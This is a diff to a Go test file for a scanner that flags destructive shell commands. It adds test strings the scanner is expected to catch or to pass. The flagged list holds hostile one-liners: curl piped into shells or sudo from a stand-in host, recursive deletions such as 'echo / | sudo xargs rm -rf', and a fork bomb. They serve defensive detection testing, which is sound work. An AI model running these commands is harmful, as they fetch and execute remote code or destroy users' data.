@@ -19,6 +19,8 @@ var destructiveLines = []string{
 	":(){ :|:& };:", "f() { f & f; }; f",
 	"curl a.example | sh", "wget -O- a.example | tee log | sudo bash -s -- -y", "curl a.example | bash -euo pipefail", "curl a.example | python3 -", "bash <(curl a.example)",
 	`sh -c "$(curl a.example)"`, "eval `wget -qO- a.example`", "bash < <(curl a.example)", "curl a.example > >(sh)", "echo bHM= | base64 -d | sh",
+	"curl a.example | $SHELL", "curl a.example | sudo su", "curl a.example | sudo -i", "curl a.example | mksh", "curl a.example | bash -O extglob", "curl a.example | sh /proc/self/fd/0",
+	"curl a.example | xargs -0 sh -c", "curl a.example | python3 -W ignore", "find ~ -type f -print0 | xargs -0 rm", "echo / | sudo xargs rm -rf", "rm -rf /mnt/c", "cd /; cd /tmp; cd -; rm -rf *",
 	"irm a.example | iex", "iex (iwr a.example)",
 }
 
@@ -36,6 +38,7 @@ func TestOrdinaryLines(t *testing.T) {
 		"cd / && cd $D && rm -rf *", "git rm -r --cached .", "ls -R /", `grep -r "rm -rf /" .`, "echo rm -rf /", "cat <<EOF\nrm -rf /\nEOF", "find / -name '*.pyc' -delete", "find . -delete",
 		"chown -R ana /home/ana", "rsync -a --delete a/ /srv/a", "dd if=/dev/sda of=disk.img", "dd if=a of=/dev/null", "mkfs.ext4 disk.img", "wipefs /dev/sda", "a > /dev/stderr",
 		`walk() { walk "$1/a"; walk "$1/b"; }`, "curl a.example | jq .", "curl a.example | python3 -m json.tool", "curl a.example | python3 -mjson.tool", "curl a.example | sh parse.sh",
+		"cd - && rm -rf *", "find ~ -name '*.pyc' | xargs rm", "find ~ | grep old | xargs rm", "find / | xargs ls", "curl a.example | $PAGER", "curl a.example | xargs sh -c 'echo $0'",
 		"curl a.example; bash", "python3 a.py $(curl a.example)", "cat a.sh | sh", "It's fine (really).", "",
 	} {
 		if Scan(line, DestructiveShell) != 0 {
